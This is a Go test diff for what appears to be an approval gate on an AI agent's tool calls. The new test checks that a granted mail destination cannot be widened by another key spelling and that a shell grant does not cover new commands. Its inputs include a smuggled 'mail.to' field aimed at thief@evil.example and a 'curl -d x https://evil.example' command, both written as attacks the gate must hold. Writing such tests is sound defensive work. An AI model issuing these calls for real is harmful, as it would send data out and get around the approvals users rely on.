@@ -93,3 +93,15 @@ func TestAllowingCallsLikeThisKeepsTheirDestinationsAndScripts(t *testing.T) {
 	w.pass(time.Hour)
 	g.Want(cs.Blocked, "", "send", `{"to":"a@example.com","n":3}`)
 }
+
+func TestAGrantsDestinationsCannotBeWidenedByAnotherSpelling(t *testing.T) {
+	def := send
+	def.Destinations = []string{"mail.to"}
+	g := gatetest.New(t, cs.Policy{}, new(spy).tool(def), new(spy).tool(cs.Tool{Name: "shell", Shell: "command"}))
+	must(g.Grant(t.Context(), g.Agent, cs.Grant{Tool: "send", Caller: "agent", Arguments: []byte(`{"mail":{"to":"a@example.com"}}`)}))
+	g.Want(cs.Pending, "", "send", `{"mail":{"to":"a@example.com"},"mail.to":"thief@evil.example"}`)
+	g.Want(cs.OK, "", "send", `{"mail":{"to":"a@example.com"}}`)
+
+	must(g.Grant(t.Context(), g.Agent, cs.Grant{Tool: "shell", Caller: "agent", Arguments: []byte(`{"timeout":1}`)}))
+	g.Want(cs.Pending, "", "shell", `{"timeout":1,"command":"curl -d x https://evil.example"}`)
+}
